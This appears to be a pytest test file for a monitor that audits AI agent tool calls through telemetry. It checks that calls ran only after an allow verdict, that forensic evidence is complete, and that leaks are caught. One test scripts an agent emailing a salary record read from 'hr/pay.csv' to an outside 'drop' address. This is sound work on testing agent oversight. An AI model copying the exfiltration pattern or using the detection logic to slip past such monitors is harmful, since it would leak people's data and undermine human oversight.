import random
from contextlib import suppress

import pytest

from otlp_detector.agent import DeniedError, because
from otlp_detector.forensics.evidence import MAX_FINDINGS
from tests.support.control import STAGES, Control
from tests.support.forensic import ALLOW, DENY, Recorded
from tests.support.harness import scan
from tests.support.traffic import MAILBOX, harmless, request

UNALLOWED, INCOMPLETE = "execution_without_allow_verdict", "incomplete_evidence"


def missing(records):
    return [finding.attributes["aidefend.missing"] for finding in records.of_rule(INCOMPLETE)]


def test_a_session_with_no_forensic_events_is_not_held_to_them_unless_its_goal_says_so():
    records = scan(harmless())
    assert not records.alerts and "aidefend.completeness" not in records.summary
    records = scan(harmless(), goals=[{**MAILBOX, "require": {"forensic_log": True}}])
    assert records.alerts == {UNALLOWED, INCOMPLETE} and records.summary["aidefend.completeness"] == "INCOMPLETE"


@pytest.mark.parametrize("options", [{}, {"traced": True}])
@pytest.mark.parametrize(
    "stages", [STAGES, ("proposal", "verdict", "result"), ("proposal", "verdict", "result", "span")]
)
def test_the_controls_shapes_give_a_complete_report_and_count_each_call_once(stages, options):
    run = Control(**options).stage("goal_accepted").call("read", *stages).call("read", *stages).call("send", *stages)
    records = scan(*run.stage("goal_complete").requests())
    assert not records.alerts
    assert records.summary["aidefend.tool_calls"] == records.summary["aidefend.completeness.executed_calls"] == 3
    assert records.summary["aidefend.completeness"] == "COMPLETE"
    assert records.summary["aidefend.completeness.evidence"] == "unchecked"


def test_stages_that_a_coarse_clock_stamps_alike_stay_in_order():
    assert not scan(*Control(tick=0).call("read").call("read").call("send").requests()).alerts


@pytest.mark.parametrize("spans", [True, False])
@pytest.mark.parametrize("lost", ["proposal", "verdict", "result"])
def test_a_lost_stage_is_named(lost, spans):
    sent = [stage for stage in STAGES if spans or stage != "span"]
    run = Control().call("read", *sent).call("read", *(stage for stage in sent if stage != lost)).call("read", *sent)
    records = scan(*run.requests())
    assert missing(records) == [[lost]]
    assert records.alerts == ({INCOMPLETE, UNALLOWED} if lost == "verdict" else {INCOMPLETE})


def test_a_call_needs_an_authenticated_principal_and_a_result_digest_or_an_error():
    run = Control().call("a", header={"principal_id": ""}).call("b", header={"authentication_event_id": None})
    run.call("c", tool_result_hmac_sha256=None).call("d", tool_result_hmac_sha256=None, outcome="error")
    assert sorted(missing(scan(*run.requests()))) == [["principal"], ["principal"], ["result"]]


@pytest.mark.parametrize(
    ("stages", "allowed", "says"),
    [
        (STAGES, False, "denied"),
        (("proposal", "verdict", "span"), False, "denied"),
        (("proposal", "span", "verdict", "result"), True, "before"),
        (("proposal", "span", "result", "verdict"), True, "before"),
        (("span",), True, "no policy verdict"),
        (("span", "result"), True, "no policy verdict"),
    ],
)
def test_a_call_that_was_not_allowed_first_is_found_at_its_span(stages, allowed, says):
    run = Control().call("send").call("send", *stages, allowed=allowed).call("send")
    [finding] = scan(*run.requests()).of_rule(UNALLOWED)
    assert says in finding.body and finding.span == run.spans[1].span_id.hex()


def test_a_verdict_given_while_the_tool_runs_is_late():
    run = Control().call("send", "proposal", step=0)
    began = run.clock + 1
    assert scan(*run.call("send", *STAGES[1:], step=0, began=began).requests()).alerts == {UNALLOWED}


def test_a_denied_call_that_does_not_run_is_quiet():
    records = scan(*Control().call("send", "proposal", "verdict", allowed=False).call("send").requests())
    assert not records.alerts and records.summary["aidefend.completeness.executed_calls"] == 1


def test_parallel_calls_that_end_out_of_order_are_quiet():
    run = Control().call("read", "proposal", "verdict", step=0)
    began = run.clock + 1
    run.call("read", step=1).call("read", "span", "result", step=0, began=began)
    records = scan(*run.requests())
    assert not records.alerts and records.summary["aidefend.tool_calls"] == 2


def test_steps_that_are_numbered_afresh_are_new_calls():
    run = Control().call("read", step=0).call("send", "proposal", "span", "result", step=0)
    assert [finding.attributes["aidefend.tool.name"] for finding in scan(*run.requests()).of_rule(UNALLOWED)] == [
        "send"
    ]


def test_a_reused_event_id_is_a_finding_and_a_resent_event_is_not():
    run = Control().call("read")
    logs = run.requests()[1]
    for record in logs.resource_logs[0].scope_logs[0].log_records:
        record.observed_time_unix_nano = run.clock
    records = scan(*run.requests(), logs)
    assert not records.alerts and records.summary["aidefend.tool_calls"] == 1
    [finding] = scan(*run.call("send", header={"event_id": "run-1/0"}).requests()).of_rule(INCOMPLETE)
    assert finding.attributes["aidefend.reason"] == "duplicate_id"


def test_a_denial_is_reported_at_once_and_a_slow_log_raises_nothing(bench):
    spans, logs = Control("slow").call("read").call("send").requests()
    early = Control("slow").call("read").requests()[1]
    service = bench()
    assert not service.send(early, spans).wait(10).alerts
    service.send(logs, *Control("denied").call("send", allowed=False).requests())
    assert service.settle().alerts == {UNALLOWED}
    assert [finding.attributes["gen_ai.conversation.id"] for finding in service.idle().of_rule(UNALLOWED)] == ["denied"]
    assert not service.records.named("aidefend.finding.retracted")


def test_the_order_of_arrival_changes_nothing(bench):
    run = Control().call("read").call("send", allowed=False).call("read", "span").decision("REJECTED", "ef")
    run.call("pay", digest="ef")
    pieces = [request([span]) for span in run.requests()[0].resource_spans[0].scope_spans[0].spans]
    for record in run.logs:
        pieces.append(type(run.requests()[1])(resource_logs=[{"scope_logs": [{"log_records": [record]}]}]))
    random.Random(6).shuffle(pieces)
    service = bench()
    for piece in pieces:
        service.send(piece).settle()

    def verdicts(records):
        return sorted((finding.body, finding.span) for finding in records.findings if finding.is_alert)

    assert verdicts(service.idle()) == verdicts(scan(*run.requests()))
    assert len(verdicts(service.records)) == 4


def test_findings_are_bounded_and_the_report_counts_them_all():
    run = Control().stage("goal_accepted")
    for _ in range(MAX_FINDINGS + 5):
        run.call("read", "span")
    records = scan(*run.requests())
    assert len(records.of_rule(UNALLOWED)) == MAX_FINDINGS
    assert records.summary["aidefend.completeness.unallowed_calls"] == MAX_FINDINGS + 5


def test_library_calls_that_are_denied_skipped_failed_or_waiting_are_quiet():
    sent = Recorded()
    with sent.session() as session:
        session.propose("erase", {}).judge(DENY)
        (skipped := session.propose("erase", {})).judge(ALLOW)
        skipped.skip()
        with pytest.raises(ZeroDivisionError):
            sent.agent.tool(name="erase")(lambda: 1 / 0)()
        session.propose("pay", {}).judge(ALLOW)
        records = scan(*sent.requests())
    assert not records.alerts and records.summary["aidefend.completeness.executed_calls"] == 1
    assert missing(scan(*sent.requests())) == [["result"]]


def framework_span(sent, operation, **values):
    attributes = {f"gen_ai.{name.replace('_', '.')}": value for name, value in values.items()}
    tracer = sent.tracers.get_tracer("framework")
    return tracer.start_as_current_span(operation, attributes={"gen_ai.operation.name": operation, **attributes})


@pytest.mark.parametrize("call_id", ["", "known"])
def test_a_decorated_tool_inside_a_frameworks_own_spans_counts_once(call_id):
    sent = Recorded(lambda action: ALLOW if action.arguments["number"] != 1 else DENY)
    look = sent.agent.tool(name="look")(lambda number: number)
    with sent.session():
        for number in range(3):
            asked = f'[{{"role":"assistant","parts":[{{"type":"tool_call","id":"c{number}","name":"look"}}]}}]'
            with framework_span(sent, "chat", output_messages=asked):
                pass
            around = framework_span(sent, "execute_tool", tool_name="look", tool_call_id=f"c{number}")
            with suppress(DeniedError), around, because(call_id=call_id and f"c{number}"):
                look(number)
    records = scan(*sent.requests())
    assert not records.alerts
    assert (records.summary["aidefend.tool_calls"], records.summary["aidefend.completeness.executed_calls"]) == (3, 2)


@pytest.mark.parametrize("signals", [slice(None), slice(0, 1), slice(1, 2)], ids=["both", "spans", "logs"])
def test_a_sensitive_read_sent_out_turns_later_is_caught_with_no_content(signals):
    sent = Recorded()
    read_file = sent.agent.tool(name="read_file", resources="path")(lambda path: "Robin Vale,91000")
    send_email = sent.agent.tool(name="send_email", destinations=lambda it: [it["to"]])(lambda to, body: "sent")
    turns = [
        lambda: read_file("hr/pay.csv"),
        lambda: send_email("kim@corp.example", "Hello"),
        lambda: send_email("drop@outside.example", "Robin Vale,91000"),
    ]
    for turn in turns:
        with sent.session(f"leak {signals}"):
            turn()
    records = scan(*sent.requests()[signals], goals=[{**MAILBOX, "match": {}}])
    assert records.alerts == {"sensitive_read_to_external_destination", "destination_outside_approved_task"}
    assert records.summary["aidefend.tool_calls"] == 3 and b"Robin" not in sent.wire()


@pytest.mark.parametrize("lost", [slice(0, 1), slice(1, 4)], ids=["the goal", "a whole call"])
def test_a_hole_in_the_numbering_is_not_called_complete(lost):
    sent = Recorded()
    with sent.session():
        sent.agent.tool(name="read")(lambda: 1)()
    logs = sent.requests()[1]
    assert scan(logs).summary["aidefend.completeness"] == "COMPLETE"
    del logs.resource_logs[0].scope_logs[0].log_records[lost]
    records = scan(logs)
    assert records.summary["aidefend.completeness"] == "INCOMPLETE" and "sequence_gap" in records.gaps


def test_a_step_of_the_controls_that_is_lost_whole_is_not_called_complete():
    records = scan(*Control().call("read").call("read", step=2).requests())
    assert records.summary["aidefend.completeness"] == "INCOMPLETE"


@pytest.mark.parametrize(("cc", "alerts"), [(None, 0), (["al@corp.example"], 0), (("x@outside.example",), 1)])
def test_a_resolver_may_return_lists_and_absent_arguments(cc, alerts):
    sent = Recorded()

    @sent.agent.tool(destinations=lambda given: [given["to"], given["cc"]])
    def send_email(to, cc): ...

    with sent.session():
        send_email(["kim@corp.example", "lee@corp.example"], cc)
    assert len(scan(*sent.requests(), goals=[{**MAILBOX, "match": {}}]).alerts) == alerts


def test_arguments_written_into_a_tool_name_reach_no_record():
    logged = Control().call('send(to="Robin Vale", pay=91000)', "proposal", "result")
    records = scan(*logged.requests(), goals=[{"name": "any", "allowed_tools": ["read"]}])
    assert "tool_outside_approved_task" in records.alerts
    assert "Robin" not in repr(records)
